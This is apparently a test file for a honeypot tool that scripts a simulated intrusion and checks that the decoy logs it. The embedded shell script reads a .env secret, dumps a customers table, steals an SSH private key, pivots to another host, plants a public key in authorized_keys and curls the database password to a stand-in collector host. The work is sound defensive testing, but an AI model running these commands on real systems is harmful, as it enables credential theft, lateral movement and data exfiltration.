"""One intrusion into a farm with the default site, by OpenSSH's client, and what the log tells."""

import json
import re

import asyncssh

from tests.support.farm import Farm, shellgames
from tests.support.gateway import openssh


async def test_from_the_shops_password_to_a_key_planted_on_the_database_server(tmp_path):
    own_key = asyncssh.generate_private_key("ssh-ed25519")
    planted = own_key.export_public_key().decode().strip()
    script = f"""
        cat /var/www/shop/.env
        . /var/www/shop/.env; MYSQL_PWD=$DB_PASSWORD mysqldump -u shop shop customers >/tmp/c.sql
        echo rows $(grep -o '@' /tmp/c.sql | wc -l)
        cat .ssh/id_ed25519
        db=$(awk '$1 == "Host" {{ print $2; exit }}' .ssh/config)
        ssh -n $db 'echo {planted} >>.ssh/authorized_keys; echo on $(hostname) $(hostname -I)'
        curl -s "http://collector.example/?p=$DB_PASSWORD"; curl -s http://$db/; true
    """
    with Farm(tmp_path) as farm:
        _, output, errors = await openssh(
            farm, "ssh", "-T", "decoy", input=script.encode(), User="deploy"
        )
        text = output.decode()
        assert errors == b""
        assert int(re.search(r"rows (\d+)", text)[1]) >= 200
        password = re.search("DB_PASSWORD=(.*)", text)[1]
        name, address = re.search(r"^on (\S+) (\S+)", text, re.M).groups()
        stolen = asyncssh.import_private_key(text[text.index("-----BEGIN") :])

        keys = {"password": None, "known_hosts": None, "agent_path": None, "config": None}
        async with (
            farm.connect("deploy", None, "127.0.0.2", client_keys=[stolen]) as front,
            front.connect_ssh(name, username="deploy", client_keys=[own_key], **keys) as second,
        ):
            assert (await second.run("hostname")).stdout == f"{name}\n"
    comeback = farm.events("shellgames.bait.used")[-1]
    assert (comeback["src_ip"], comeback["read_by"]) == ("127.0.0.2", "127.0.0.1")

    story = shellgames("show", farm.events()[0]["session"], "--data-dir", tmp_path).stdout
    steps = [
        r"read the bait /var/www/shop/\.env",
        r"as shop, the bait that 127\.0\.0\.1 read in /var/www/shop/\.env",
        "asked mariadb as shop: .*customers",
        r"read the bait /home/deploy/\.ssh/id_ed25519",
        re.escape(f"on {address}"),
        "logged in as deploy with the key",
        r"saved /home/deploy/\.ssh/authorized_keys",
    ]
    assert re.search("(?s:.*)".join(steps), story), story

    exported = shellgames("export", "indicators", "--format", "json", "--data-dir", tmp_path).stdout
    values = "\n".join(each["value"] for each in json.loads(exported))
    assert planted in values and "collector.example" in values
    for own in (password, address, name, stolen.export_public_key().decode().split()[1]):
        assert own not in values
